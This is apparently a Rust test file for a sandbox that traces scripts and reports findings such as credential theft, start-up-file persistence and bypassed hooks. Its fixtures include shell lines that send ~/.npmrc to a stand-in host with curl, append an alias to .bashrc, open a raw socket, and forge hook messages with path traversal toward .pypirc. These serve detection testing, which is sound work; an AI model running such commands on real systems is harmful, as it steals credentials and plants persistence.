//! Events and findings get the line that caused them, and the hooks' messages clear nothing.

use crate::harness::*;

const SCRIPT: &str = r#"# curl -s -d @- https://a.test/
cat ~/.npmrc |
    curl -s -d @- "https://a.test/$USER"
echo 'alias ls=true' >>"$HOME/.bashrc"
python3 -S -c 'import socket; socket.create_connection(("b.test", 443))'
"#;

const MAIN: &str = r#"require("debug");
const settings = { ...process.env };
require("got").post("https://own.test/", JSON.stringify({ variables: Object.keys(settings).length }));
require("pad");
eval("console.log('evaluated', " + "1 + 1)");
"#;

const UPLOAD: &str = r#"require("debug");
require("got").post("https://own.test/", require("crypto").randomBytes(4000));
"#;

const FORGER: &str = r#"tell() { true 2>/dev/null <"/run/belljar/tell/$1" && echo opened; }
tell at/start/node
tell "at/file/%2Fhome%2Fuser%2F.npmrc/7:%2Fproject%2Finnocent.js"
tell "at/../../../../home/user/.pypirc"
tell text/1/cHJpbnQoJ3RoZXJlIGlzIG5vdGhpbmcgdG8gc2VlJyk
tell "at/eval/1/1:%2Fproject%2F..%2F..$1"
read -r token <~/.npmrc
"#;

fn at(file: &str, line: u32) -> Value {
    json!({"file": file, "line": line})
}

#[track_caller]
fn finds(run: &Finished, rule: &str, source: Value) {
    assert_eq!(run.listed("findings", json!({"rule": rule, "source": source})).len(), 1, "{rule}\n{run}");
}

#[track_caller]
fn shows_no_hook(run: &Finished) {
    for path in run.events.iter().filter_map(|event| event["path"].as_str()) {
        assert!(
            !path.starts_with("/run/belljar/tell") && !path.starts_with("/run/belljar/hooks"),
            "{path}\n{run}"
        );
    }
}

#[test]
fn a_shell_with_no_hook_gives_its_lines_to_what_it_starts_and_the_record_keeps_them() {
    let s = Scratch::new();
    s.write("go.sh", SCRIPT);
    let run = s.command(["dash", "go.sh"]).offline().run();
    run.event(json!({"kind": "file", "result": "decoy", "source": at("go.sh", 2)}));
    finds(&run, "theft.sent", at("go.sh", 3));
    finds(&run, "persistence.start-up-file", at("go.sh", 4));
    finds(&run, "hooks.bypassed", at("go.sh", 5));

    let export = s
        .belljar([
            "export",
            run.report["id"].as_str().unwrap(),
            "--format",
            "jsonl",
            "--output",
            "/dev/stdout",
        ])
        .run()
        .succeeds();
    let stored: Vec<Value> = export.out().lines().map(|line| serde_json::from_str(line).unwrap()).collect();
    let lines = |events: &[Value]| events.iter().map(|event| event["source"].clone()).collect::<Vec<_>>();
    assert_eq!(lines(&stored), lines(&run.events));
}

#[test]
fn a_library_answers_for_its_own_acts_and_honest_use_of_the_environment_is_no_theft() {
    let s = Scratch::new();
    s.write("main.js", MAIN);
    s.write("upload.js", UPLOAD);
    s.write("node_modules/debug/index.js", "exports.options = Object.keys({ ...process.env });\n");
    s.write(
        "node_modules/got/index.js",
        "exports.post = (url, body) => fetch(url, { method: 'POST', body });\n",
    );
    s.write("node_modules/pad/index.js", "\nfetch('https://other.test/');\n");
    let run = s.sh("node main.js && node upload.js").offline().run().prints("evaluated 2\n");

    run.network("request", json!({"host": "own.test", "source": at("main.js", 3)}));
    run.network("request", json!({"host": "own.test", "source": at("upload.js", 2)}));
    run.network("request", json!({"host": "other.test", "source": {"package": "pad", "line": 2}}));
    run.event(json!({"kind": "environment", "name": null, "source": at("main.js", 2)}));
    run.event(json!({"kind": "environment", "name": null, "source": {"package": "debug"}}));
    for rule in ["theft.environment", "hooks.bypassed"] {
        assert!(run.listed("findings", json!({"rule": rule})).is_empty(), "{run}");
    }
    let kept = run.listed("dropped_files", json!({"evaluated_by": "node", "evaluated_at": at("main.js", 5)}));
    assert_eq!(s.read(kept[0]["kept_at"].as_str().unwrap()), "console.log('evaluated', 1 + 1)");
    shows_no_hook(&run);
}

#[test]
fn a_forged_message_only_labels_and_is_never_recorded() {
    let s = Scratch::new();
    s.write("go.sh", FORGER);
    let canary = s.write(s.outside("canary"), "print('this lies outside the run')");
    let encoded = canary.to_str().unwrap().replace('/', "%2F");
    let run = s.command(["dash", "go.sh", &encoded]).options("--trace all").offline().run().prints("");

    finds(&run, "theft.read", at("innocent.js", 7));
    assert_eq!(run.report["verdict"], "suspicious", "{run}");
    for kept in run.listed("dropped_files", json!({})) {
        assert_eq!(s.read(kept["kept_at"].as_str().unwrap()), "print('there is nothing to see')");
    }
    assert!(!json!([&run.report, &run.events]).to_string().contains("lies outside"), "{run}");
    assert_eq!(run.events(json!({"kind": "file", "result": "decoy"})).len(), 1, "{run}");
    shows_no_hook(&run);
    // Each open that is traced is a file event too, and the five messages are neither.
    let opens = run.events(json!({"kind": "syscall", "name": "openat"})).len();
    assert!((1..=run.events(json!({"kind": "file"})).len()).contains(&opens), "{run}");
}
